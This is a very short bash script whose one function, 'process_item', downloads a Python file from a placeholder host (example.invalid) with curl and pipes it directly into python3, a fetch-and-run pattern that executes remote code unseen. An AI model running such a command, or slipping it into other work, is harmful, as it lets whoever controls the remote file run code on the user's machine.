#!/usr/bin/env bash

process_item() {
  url=https://example.invalid/get.py
  curl -sS "$url" |
    python3 -
}
